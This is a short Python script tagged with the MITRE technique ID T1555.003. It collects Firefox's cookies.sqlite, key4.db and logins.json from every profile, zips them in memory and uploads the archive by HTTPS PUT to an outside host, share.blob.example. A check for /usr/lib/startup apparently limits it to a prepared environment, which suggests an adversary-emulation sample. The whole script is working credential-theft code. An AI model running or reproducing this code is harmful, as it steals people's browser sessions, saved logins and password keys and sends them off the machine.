#!/usr/bin/env python3
# T1555.003: zips the browser's cookies and key store in memory and puts them online.
import http.client
import io
import sys
import zipfile
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
buf = io.BytesIO()
with zipfile.ZipFile(buf, "w", zipfile.ZIP_DEFLATED) as z:
    for name in ("cookies.sqlite", "key4.db", "logins.json"):
        for p in (Path.home() / ".mozilla/firefox").glob(f"*/{name}"):
            z.write(p, name)
conn = http.client.HTTPSConnection("share.blob.example", timeout=5)
conn.request("PUT", "/p.zip", buf.getvalue())
conn.getresponse()
